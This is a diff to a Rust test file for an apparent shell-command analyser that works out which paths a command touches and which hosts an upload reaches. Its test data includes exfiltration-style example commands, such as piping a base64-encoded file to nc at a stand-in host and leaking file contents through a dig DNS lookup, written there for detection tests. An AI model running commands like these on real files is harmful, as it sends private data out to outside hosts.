@@ -1,4 +1,3 @@
-use std::collections::BTreeSet;
 use std::fs;
 use std::path::Path;
 use std::sync::LazyLock;
@@ -169,8 +168,10 @@ fn arguments_become_operations_on_paths() {
     for (command, expected) in [
         ("cat a > b 2> /dev/null >> c", "Read a, Write b, Write c"),
         ("grep -e a b; grep c d", "Read b, Read d"),
-        ("sed -i '' s/a/b/ c", "Edit c"),
+        ("sed -i '' s/a/b/ c", "Read c, Edit c"),
         ("cp -r a b c/", "Read a..., Write c/a, Read b..., Write c/b"),
+        ("mkdir -pm 700 ../a", "Write ~/a"),
+        ("Get-Content $PROFILE", "Read ~/Documents/PowerShell/profile.ps1"),
         ("mv a b", "Read a..., Delete a..., Write b"),
         ("(cd /srv; rm a); rm -r ../b", "Delete /srv/a, Delete ~/b..."),
         ("D=~/d; for f in a b; do rm $D/$f; done", "Delete ~/d/a, Delete ~/d/b"),
@@ -191,7 +192,7 @@ fn an_upload_names_its_host_and_the_files_that_it_carries() {
         ("gzip < a | base64 | nc h.example 9", "h.example", Some("a")),
         ("cp a /tmp/b; scp /tmp/b u@h.example:", "h.example", Some("a")),
         ("dig $(cat a).h.example", "$output.h.example", Some("a")),
-        ("gh gist create a", "gist.github.com", Some("a")),
+        ("gh gist create a", "api.github.com", Some("a")),
         ("gh issue comment 1 --body-file a", "api.github.com", Some("a")),
         ("gh release upload v1 a", "api.github.com", Some("a")),
         ("aws s3 cp a s3://b/", "s3.amazonaws.com", Some("a")),
@@ -273,6 +274,26 @@ fn a_command_that_would_blow_up_is_refused() {
     }
 }
 
+/// The commands of the built-in pack's cases.
+fn case_commands() -> Vec<String> {
+    let directory = Path::new(env!("CARGO_MANIFEST_DIR")).join("policies");
+    let mut files: Vec<_> = fs::read_dir(directory).unwrap().map(|entry| entry.unwrap().path()).collect();
+    files.sort();
+    let text: String = files.iter().filter_map(|file| fs::read_to_string(file).ok()).collect();
+    let cases = text.lines().filter_map(|line| serde_json::from_str::<serde_json::Value>(line).ok());
+    cases.filter_map(|case| Some(case.get("command")?.as_str()?.to_owned())).collect()
+}
+
+#[test]
+fn every_trait_that_is_given_is_declared() {
+    let (of_programs, of_paths) = (traits(), crate::inspect::path::traits());
+    for command in case_commands() {
+        let facts = attempt(&command).unwrap();
+        assert!(facts.shell.unwrap().invocations.iter().all(|it| it.traits.is_subset(&of_programs)), "{command}");
+        assert!(facts.touches.iter().flat_map(|it| &it.forms).all(|it| it.traits.is_subset(&of_paths)), "{command}");
+    }
+}
+
 #[test]
 fn no_input_panics() {
     #[rustfmt::skip]
@@ -281,16 +302,9 @@ fn no_input_panics() {
         "..", ";", ";;", "&", "|", "<", ">", "<<", "<<-E", "E", "<(", "=", "=(", "#", "%", "*", "~", "/", ":", "@", "-", "--", "\\x",
         "if ", "case ", " in ", "for ", "do ", "done", "function ", "eval ", "sh -c ", "xargs ", "printf ", "python -c ",
     ]);
-    let directory = Path::new(env!("CARGO_MANIFEST_DIR")).join("policies");
-    let mut files: Vec<_> = fs::read_dir(directory).unwrap().map(|entry| entry.unwrap().path()).collect();
-    files.sort();
-    let text: String = files.iter().filter_map(|file| fs::read_to_string(file).ok()).collect();
-    let cases = text.lines().filter_map(|line| serde_json::from_str::<serde_json::Value>(line).ok());
-    let commands: Vec<String> = cases.filter_map(|case| Some(case.get("command")?.as_str()?.to_owned())).collect();
-
     let soup = prop::collection::vec(tokens.clone(), 0..24).prop_map(|tokens| tokens.concat());
     let edits = prop::collection::vec((any::<Index>(), 0..4_usize, tokens), 1..5);
-    let mutated = (select(commands), edits).prop_map(|(command, edits)| {
+    let mutated = (select(case_commands()), edits).prop_map(|(command, edits)| {
         let mut characters: Vec<char> = command.chars().collect();
         for (at, removed, inserted) in edits {
             let at = at.index(characters.len() + 1);
